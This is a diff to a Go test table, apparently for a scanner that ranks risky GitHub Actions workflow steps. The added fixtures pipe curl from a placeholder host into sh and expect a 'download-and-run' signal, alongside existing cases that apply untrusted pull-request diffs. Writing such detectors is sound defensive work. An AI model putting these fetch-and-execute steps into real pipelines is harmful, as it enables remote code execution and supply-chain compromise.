@@ -177,6 +177,9 @@ var workflowGains = []ranking{
 		checkout+"ref: '${{ github.event.client_payload.pull_request.head.sha }}'}»}"),
 	privilegedStep("diff applied", "critical privileged untrusted-code=gh pr diff", "issue_comment", "{run: '«true→gh pr diff 1 | git apply»'}"),
 
+	privilegedStep("download with other flags", privileged, "push", "{run: 'curl «-s→-fsS -L --retry 3» https://example.invalid/a | sh'}"),
+	privilegedStep("download unchecked", "critical privileged signal=download-and-run", "push", "{run: 'curl «-s→-sk» https://example.invalid/a | sh'}"),
+	privilegedStep("download from elsewhere", "critical privileged signal=download-and-run", "push", "{run: 'curl -s https://example.invalid/«a→b» | sh'}"),
 	{"signal in a contained script", "high contained signal=download-and-run", append(ci("push", job("a", "", "{run: sh x.sh}")), "x.sh", "«true→curl https://example.invalid | sh»\n")},
 }
 
